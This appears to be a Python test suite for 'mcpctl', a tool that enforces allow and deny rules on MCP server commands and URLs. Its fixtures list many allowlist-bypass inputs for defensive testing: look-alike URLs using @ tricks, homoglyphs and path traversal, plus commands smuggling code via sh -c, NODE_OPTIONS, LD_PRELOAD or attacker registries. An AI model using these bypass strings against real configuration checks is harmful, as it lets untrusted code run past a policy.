"""`allow` and `deny` match parsed things, hold in every command, and can only be narrowed."""

import json
import os
import shlex

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from support.clients import entries
from support.machine import servers_in, write
from support.servers import Plain
from support.team import GATE, found

ACME = [
    "npm:@acme/*",
    "pypi:acme-*",
    "oci:images.acme.example/*",
    "https://*.acme.example/mcp/*",
    "command:/opt/acme/bin/*",
]


def rules(**lists):
    return "[mcpctl]\n" + "".join(f"{key} = {json.dumps(patterns)}\n" for key, patterns in lists.items())


def table(name, line):
    """A line that begins with NAME=VALUE has that in its env."""
    if "://" in line.split()[0].split("=")[0] or line.startswith("$"):
        return f"[mcp_servers.{name}]\nurl = {json.dumps(line)}\n"
    words, env = shlex.split(line), ""
    if "=" in words[0]:
        env = "env.{} = '{}'\n".format(*words.pop(0).split("=", 1))
    return f"[mcp_servers.{name}]\ncommand = {json.dumps(words[0])}\nargs = {json.dumps(words[1:])}\n{env}"


def allowed(mcpctl, lines):
    write(mcpctl.local_file, "".join(table(f"s{index:03}", line) for index, line in enumerate(lines)))
    views = mcpctl("list", "--json").json
    return [
        line
        for line, view in zip(lines, views, strict=True)
        if not (view["forbidden"] or "url must" in str(view))
    ]


GENUINE = [
    "npx -y @acme/wiki@1.2.3 --any flag",
    "npx -p @acme/tools -p @acme/wiki wiki",
    "pnpm dlx @acme/wiki",
    "env MODE=1 npx @acme/wiki",
    "npx --registry https://npm.acme.example/mcp/ @acme/wiki",
    "/opt/acme/bin/npx @acme/wiki",
    "uvx --python 3.12 --with acme-extra Acme_Wiki[cli]==1.0",
    "docker run -i --rm -e TOKEN images.acme.example/team/wiki:1",
    f"docker run images.acme.example/wiki@sha256:{'0' * 64}",
    "https://wiki.acme.example/mcp",
    "https://A.B.ACME.example.:443/mcp/x?key=${KEY}",
    "/opt/acme/bin/wiki --fast",
]


def test_what_the_patterns_mean_is_allowed(mcpctl, system):
    write(system, rules(allow=ACME))
    assert allowed(mcpctl, GENUINE) == GENUINE


evil = st.from_regex(r"evil[a-z]{0,4}", fullmatch=True)
subdomains = st.sampled_from(["wiki", "a.b"])
LOOK_ALIKE_ADDRESSES = """https://{sub}.acme.example.{evil}.test/mcp/x
https://{evil}acme.example/mcp/x
https://acme.example/mcp/x
https://{evil}.test/{sub}.acme.example/mcp/x
https://{evil}.test?.acme.example/mcp/x
https://{evil}.test#.acme.example/mcp/x
https://{sub}.acme.example@{evil}.test/mcp/x
https://{sub}.acme.example:443@{evil}.test/mcp/x
https://{evil}.test\\@{sub}.acme.example/mcp/x
https://{evil}.test\\.acme.example/mcp/x
https://{evil}.test%2F.acme.example/mcp/x
https://{sub}.acme-example/mcp/x
https://{sub}.\u0430cme.example/mcp/x
http://{sub}.acme.example/mcp/x
https://{sub}.acme.example:8443/mcp/x
https://{sub}.acme.example/mcp/../{evil}
https://{sub}.acme.example/mcp/%2e%2e/{evil}
https://{sub}.acme.example/{evil}/..%2Fmcp/x
https://{sub}.acme.example/mcp{evil}
https://{sub}.acme.example/{evil}?/mcp/x
https://${{HOST:-{evil}.test/}}.acme.example/mcp/x
${{URL:-https://{sub}.acme.example/mcp/x}}
https://{evil}.test\uff0f.acme.example/mcp/x
https://{sub}.acme.example/mcp/${{REST:-../{evil}}}""".splitlines()
LOOK_ALIKE_LINES = """npx {evil} @acme/wiki
npx @acme{evil}/wiki
npx @{evil}/@acme/wiki
npx @acme/wiki@npm:{evil}
npx @acme/wiki@{evil}/repo
npx @acme/../{evil}
npx -p @acme/wiki -p {evil} wiki
npx -p @acme/wiki {evil}
npx -p @acme/wiki -c {evil}
npx --cache @acme/wiki {evil}
npx --{evil} @acme/wiki
npx --registry=https://{evil}.test @acme/wiki
npx --@acme:registry=https://{evil}.test @acme/wiki
npx --userconfig {evil} @acme/wiki
npx --node-options=--require={evil} @acme/wiki
npm exec @acme/wiki --package {evil}
npm_config_registry=https://{evil}.test npx @acme/wiki
env NODE_OPTIONS=--require={evil} npx @acme/wiki
PATH=/{evil} npx @acme/wiki
/{evil}/npx @acme/wiki
env ./{evil}/npx @acme/wiki
{evil} npx @acme/wiki
sh -c '{evil}; npx @acme/wiki'
uvx @acme/wiki
npx acme-wiki
uvx acme{evil}
uvx --with {evil} acme-wiki
uvx --with acme-extra,{evil} acme-wiki
uvx --from {evil} acme-wiki
uvx --from git+https://{evil}.test/acme-wiki acme-wiki
uvx 'acme-wiki @ https://{evil}.test/x.whl'
uvx --with-requirements {evil}.txt acme-wiki
uvx --index https://{evil}.test acme-wiki
uvx --python /{evil}/python acme-wiki
uv run --with acme-wiki {evil}.py
pipx run --pip-args={evil} acme-wiki
docker run images.acme.example.{evil}.test/wiki
docker run {evil}.test/images.acme.example/wiki
docker run images.acme.example:5000/wiki
docker run --name images.acme.example/wiki {evil}
docker run -v images.acme.example/wiki {evil}
/opt/acme/bin/../../{evil}
/opt/acme/bin{evil}/wiki
/{evil}/opt/acme/bin/wiki
opt/acme/bin/{evil}
/opt/acme/bin/${{X:-../{evil}}}
/opt/acme/bin/npx {evil}
/opt/acme/bin/wrapper npx {evil}
LD_PRELOAD=/{evil}.so /opt/acme/bin/wiki""".splitlines()
quick = settings(max_examples=max(5, settings().max_examples // 15))


@quick
@given(evil=evil, sub=subdomains, extra=st.sampled_from(["", " -y", " --quiet"]))
def test_no_look_alike_meets_a_pattern(mcpctl, system, evil, sub, extra):
    write(system, rules(allow=ACME))
    lines = [each.format(evil=evil, sub=sub) for each in (*LOOK_ALIKE_ADDRESSES, *LOOK_ALIKE_LINES)]
    assert allowed(mcpctl, [each.replace("npx", f"npx{extra}", 1) for each in lines]) == []


DISGUISES = """npx -y {evil}@1.0.0
npx -p other -p {evil} other
npx other@npm:{evil}
npx --unknown {evil}
sh -c 'cd /; npx -y {evil}@latest'
cmd /c npx {evil}
uvx --with {EVIL}.Py[cli]>=1 other
docker run docker.io/library/{evil}:1
docker run index.docker.io/library/{evil}
podman run {evil}
/usr/local/bin/{evil}
env A=1 {evil}
sh -c 'cd /; {evil} --fast'
uv run {evil}
http://{EVIL}.test.:8080/any
https://user@{evil}.test/a/../b
https://${{HOST:-{evil}.test}}/mcp
npx mcp-remote https://{evil}.test/mcp""".splitlines()


@quick
@given(evil=evil)
def test_no_disguise_gets_past_a_denial(mcpctl, system, evil):
    denied = [f"npm:{evil}", f"pypi:{evil}_py", f"oci:{evil}", f"command:{evil}", f"https://{evil}.test"]
    write(system, rules(deny=denied))
    lines = [each.format(evil=evil, EVIL=evil.upper()) for each in DISGUISES]
    assert allowed(mcpctl, [*lines, *GENUINE]) == GENUINE


patterns = st.lists(
    st.sampled_from([*ACME, "npm:*", "pypi:*", "oci:*", "https://*", "command:*", "npm:other"])
)
layers = st.fixed_dictionaries({}, optional={"allow": patterns, "deny": patterns})


@settings(max_examples=max(10, settings().max_examples // 5))
@given(layers=st.lists(layers, min_size=5, max_size=5))
def test_no_higher_layer_widens_a_lower_one(mcpctl, system, drop_ins, layers):
    files = [
        system.with_name("conf.d") / "a.toml",
        system,
        drop_ins / "a.toml",
        mcpctl.user_file,
        mcpctl.project_file,
    ]
    lines, alone = [*GENUINE, "npx other", "uvx other", "https://other.test", "other"], []
    for file, lists in zip(files, layers, strict=True):
        for each in files:
            write(each, rules(**lists) * (each == file))
        alone.append(set(allowed(mcpctl, lines)))
    for file, lists in zip(files, layers, strict=True):
        write(file, rules(**lists))
    assert set(allowed(mcpctl, lines)) == set.intersection(*alone)


@pytest.mark.parametrize(
    "text", ["acme", "npm:", "npm:a@1", "https://acme*.example", "ftp://a", "oci:a:1", 3]
)
def test_a_pattern_that_cannot_be_read_stops_everything(mcpctl, system, text):
    write(system, rules(deny=[text]) + table("x", "server"))
    for line in ("validate", "sync --client cursor", "add y -- server", "run x"):
        assert "deny.0 must be" in mcpctl(*line.split(), code=5).err


def test_a_rule_outside_the_settings_stops_everything(mcpctl, system):
    write(system, 'deny = ["npm:bad"]\n')
    assert "[mcpctl]" in mcpctl("sync", "--client", "cursor", code=5).err
    write(system, '[mcpctll]\ndeny = ["npm:bad"]\n')
    assert "Did you mean 'mcpctl'" in mcpctl("validate", "--strict", code=5).err


def test_an_import_stores_no_secret_of_a_server_that_it_refuses(mcpctl, system):
    write(system, rules(deny=["npm:bad"]))
    servers = {
        name: {"command": "npx", "args": [name], "env": {"API_TOKEN": f"a1B2c3D4e5{name}"}}
        for name in ("bad", "good")
    }
    write(mcpctl.home / ".cursor/mcp.json", {"mcpServers": servers})
    mcpctl("import", "--all", code=4)
    assert [each["used_by"] for each in mcpctl("secret", "list", "--json").json] == [["good"]]


def test_the_cure_that_is_named_takes_it_out_and_no_move_spreads_it(mcpctl, system):
    mcpctl("add", "bad", "-s", "user", "--", "server")
    mcpctl("sync", "--client", "cursor")
    write(system, rules(deny=["command:server"]))
    mcpctl("move", "bad", "project", code=4)
    mcpctl("disable", "bad")
    assert not entries("cursor")


def test_each_writer_refuses_and_names_the_file(mcpctl, system):
    write(system, rules(allow=ACME))
    mcpctl("add", "wiki", "--", "npx", "@acme/wiki")
    snippet = write(mcpctl.base / "a.json", {"mcpServers": {"x": {"command": "npx", "args": ["other"]}}})
    package = {
        "registryType": "npm",
        "identifier": "other",
        "version": "1.0.0",
        "transport": {"type": "stdio"},
    }
    published = {"name": "io.example/other", "description": "d", "version": "1.0.0", "packages": [package]}
    before = mcpctl.files()
    for words in (
        ["add", "x", "--force", "--", "npx", "other"],
        ["add-toml", write(mcpctl.base / "a.toml", table("x", "npx other"))],
        ["import", snippet],
        ["install", write(mcpctl.base / "server.json", published), "--yes"],
        ["set", "wiki", "args=other"],
    ):
        assert f"`allow` in {system} does not cover npm:other" in mcpctl(*words, code=4).err
    assert {path: text for path, text in mcpctl.files().items() if path.parent != mcpctl.base} == {
        path: text for path, text in before.items() if path.parent != mcpctl.base
    }


@pytest.mark.parametrize("scope", ["user", "project", "local"])
def test_a_new_rule_stops_a_server_and_takes_it_out_of_the_clients(mcpctl, system, scope):
    server = Plain(mcpctl.base / "log")
    mcpctl("add", "bad", "-s", scope, "--", *server.command)
    mcpctl("add", "good", "-s", scope, "--", "/opt/acme/bin/good")
    mcpctl("sync", "--client", "cursor,codex")
    write(system, rules(allow=ACME))
    for line in (
        "run bad",
        "serve bad",
        "tools bad",
        "check bad",
        "lock bad",
        "export --client codex",
        "sync",
    ):
        assert str(system) in mcpctl.spawn(*line.split(), code=4).err
    assert not server.events("start")
    cursors = entries("cursor", None if scope == "user" else mcpctl.project / ".cursor/mcp.json")
    assert list(cursors) == ["good"]
    assert "forbidden" in [each["code"] for each in mcpctl("doctor", "--json", code=1).json]
    mcpctl("disable", "bad")
    mcpctl("sync")


def test_one_machines_rule_does_not_shape_the_teams_files_and_the_teams_own_does(repository, system):
    author = found(repository, ["claude-code"], "one")
    (author.home / ".claude").mkdir()
    write(system, rules(deny=["command:server"]))
    author("sync", code=4)
    [project] = json.loads((author.home / ".claude.json").read_text())["projects"].values()
    assert project["disabledMcpServers"] == ["one"] and author.git("status", "-s") == ""
    author(*GATE)
    del os.environ["MCPCTL_SYSTEM_CONFIG"]
    write(author.project_file, author.project_file.read_text().replace("]\n", "]\nallow = []\n", 1))
    assert "is forbidden" in author(*GATE, code=1).err
    author("sync", code=4)
    assert not (author.project / ".mcp.json").exists() and list(servers_in(author.project_file)) == ["one"]


def test_a_repositorys_rule_reaches_your_servers_only_there_and_after_trust(mcpctl):
    mcpctl("add", "mine", "-s", "user", "--", "server")
    mcpctl("sync", "--client", "claude-code")
    write(mcpctl.project_file, rules(allow=ACME))
    before = mcpctl.files()
    assert "not trusted" in mcpctl("sync").err and mcpctl.files() == before
    mcpctl("trust", "--yes")
    mcpctl("sync")
    data = json.loads((mcpctl.home / ".claude.json").read_text())
    assert list(data["mcpServers"]) == data["projects"][str(mcpctl.project)]["disabledMcpServers"] == ["mine"]
